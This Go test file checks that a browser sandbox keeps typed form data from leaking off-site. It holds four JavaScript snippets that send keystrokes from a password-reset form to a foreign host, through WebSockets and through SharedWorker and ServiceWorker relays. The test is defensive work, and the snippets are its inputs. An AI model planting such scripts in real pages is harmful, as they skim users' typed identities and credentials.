package network_test

import (
	"fmt"
	"io"
	"net/http"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/coder/websocket"

	"github.com/surefoot/surefoot/internal/flow/report"
)

// Each script defines leak, which sends a text to the host TO, and calls ready once it can.
var leaks = map[string]string{
	"open socket": `const s = new WebSocket('ws://TO/in'); s.onopen = ready; const leak = text => s.send(text)`,
	"new socket":  `ready(); const leak = text => new WebSocket('ws://TO/in?' + text)`,
	"shared worker": `const w = new SharedWorker('/shared.js'); w.port.onmessage = ready
		const leak = text => w.port.postMessage(['http://TO/in', text])`,
	"service worker": `let w; navigator.serviceWorker.register('/service.js'); navigator.serviceWorker.ready.then(r => { w = r.active; ready() })
		const leak = text => w.postMessage(['http://TO/in', text])`,
}

func TestSocketsAndWorkersKeepSecretsOnTheSite(t *testing.T) {
	b := openBrowser(t)
	const relay = `e => fetch(e.data[0], {method: 'POST', mode: 'no-cors', body: e.data[1]})`
	start, wait := together(t)
	defer wait()
	for name, script := range leaks {
		// The site's own host does get the text, which shows that the script works.
		for to, want := range map[string]bool{"127.0.0.1": true, "localhost": false} {
			start(name+"/"+to, func(t *testing.T) {
				var got atomic.Bool
				note := func(text string) { got.CompareAndSwap(false, strings.Contains(text, "ada@")) }
				url := serve(t, "plain", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
					switch r.URL.Path {
					case "/forgot":
						fmt.Fprint(w, heading, `<div id="all" hidden>`, form("post", "/mail"), `</div><script>const ready = () => all.hidden = false;`,
							strings.ReplaceAll(script, "TO", strings.Replace(r.Host, "127.0.0.1", to, 1)), `
							oninput = e => leak(e.target.value)
							onsubmit = e => { e.preventDefault(); setTimeout(() => e.target.submit(), 300) }</script>`)
					case "/shared.js":
						w.Header().Set("Content-Type", "text/javascript")
						fmt.Fprint(w, `onconnect = c => { c.ports[0].onmessage = `, relay, `; c.ports[0].postMessage(1) }`)
					case "/service.js":
						w.Header().Set("Content-Type", "text/javascript")
						fmt.Fprint(w, `onmessage = `, relay)
					case "/mail":
						fmt.Fprint(w, "<p>", sent)
					case "/in":
						body, _ := io.ReadAll(r.Body)
						note(r.URL.RawQuery + string(body))
						if conn, err := websocket.Accept(w, r, &websocket.AcceptOptions{InsecureSkipVerify: true}); err == nil {
							defer func() { _ = conn.CloseNow() }()
							_, message, _ := conn.Read(t.Context())
							note(string(message))
						}
					}
				}))
				if result := run(t, b, url+"/forgot", true); got.Load() != want || result.Outcome != report.Success {
					t.Errorf("got the identity: %v; %s: %s", got.Load(), result.Outcome, result.Reason)
				}
			})
		}
	}
}
